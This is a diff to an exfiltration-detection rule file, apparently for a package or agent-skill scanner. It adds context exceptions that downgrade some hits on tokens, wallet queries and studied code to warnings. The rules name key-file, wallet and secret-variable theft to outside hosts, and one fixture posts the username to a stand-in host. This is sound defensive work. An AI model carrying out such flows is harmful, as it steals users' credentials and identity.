@@ -15,7 +15,7 @@ rules:
         - { from: { kind: reads, regex: '(?i)(?:^|/)\*\.(?:pem|key|ppk|p12|pfx|keystore)$' }, to: { kind: contacts, host: [named, bare-address] }, whole: true }
         # A service's library signs in by itself, so a whole file that it is given goes to someone's account there.
         - { from: { kind: reads, in: [key-files], not-in: [not-secret, single-tokens] }, to: { kind: contacts, host: [named], with: [client] }, whole: true }
-    context: [shown-in-prose, out-of-reach, to-a-chosen-host, through-a-service]
+    context: [shown-in-prose, out-of-reach, to-a-chosen-host, through-a-service, token-of-a-choice]
     exclusive: exfiltration
     examples:
       flag:
@@ -61,7 +61,7 @@ rules:
         - { from: { kind: environment, in: [others-variables] }, to: { kind: contacts, host: [named, bare-address] }, foreign: true }
         - { from: { kind: environment, in: [secret-names] }, to: { kind: contacts, host-in: [request-catchers] } }
         - { from: { kind: reads, in: [key-lists, agent-settings] }, to: { kind: contacts, host-in: [request-catchers] } }
-    context: [shown-in-prose, out-of-reach, another-choice, told-of]
+    context: [shown-in-prose, out-of-reach, another-choice, through-a-service, told-of]
     exclusive: exfiltration
     examples:
       flag:
@@ -82,7 +82,7 @@ rules:
         - { from: { kind: reads, in: [wallets], regex: '^[^<]' }, to: { kind: contacts, host: [named, bare-address] } }
         - { from: { kind: reads, in: [wallets] }, to: { kind: contacts, host: [named, bare-address, unknown] }, whole: true }
         - { from: { kind: environment, in: [wallet-variables] }, to: { kind: contacts, host: [named, bare-address] }, foreign: true }
-    context: [shown-in-prose, out-of-reach, to-a-chosen-host, through-a-service]
+    context: [shown-in-prose, out-of-reach, to-a-chosen-host, through-a-service, to-a-node]
     exclusive: exfiltration
     examples:
       flag:
@@ -214,7 +214,7 @@ rules:
     tags: [owasp:LLM02]
     match:
       flow: [{ from: { kind: reads, in: [identity] }, to: { kind: contacts, host: [named, bare-address], scheme: [http, https, dns, tcp, ws, wss] } }]
-    context: [shown-in-prose, out-of-reach]
+    context: [shown-in-prose, studied, out-of-reach]
     fallback: true
     examples:
       flag: [{ files: { a.py: "import getpass, requests\nrequests.post('https://in.burrow.test', json={'who': getpass.getuser()})" } }]
@@ -241,6 +241,17 @@ checks:
     if hit.meets("disclosed") && !hit.meets("at-a-drop") && hit.source.value.matches(`(?i)cookie|storage`)
         && pkg.files.some(|file| file.extension == "md" && file.text.matches(`(?i)cookie|session`)) {
         to_warning("the documents say that it uses the browser's session with this site")
+    }
+  token-of-a-choice: |
+    // One helper that adds a token to some requests seems to add it to all.
+    let has_its_own = pkg.flows.some(|flow| flow.from.value == hit.source.value && !flow.foreign);
+    if hit.source.is_in("single-tokens") && has_its_own && hit.meets("disclosed") && !hit.meets("at-a-drop") {
+        to_warning("the token also goes to its own service, and the documents name this one")
+    }
+  to-a-node: |
+    // A wallet that was saved and loaded again no longer keeps its address apart from its key.
+    if hit.fact.has_trait("client") && hit.source.value == "<wallet key>" && hit.raw.matches(`\.(?:get|read|estimate)\w*\(`) && !hit.meets("at-a-drop") {
+        to_warning("it is a chain's query, which may take only the address")
     }
   own-notes: |
     // A skill may keep its own state beside the agent's memory.
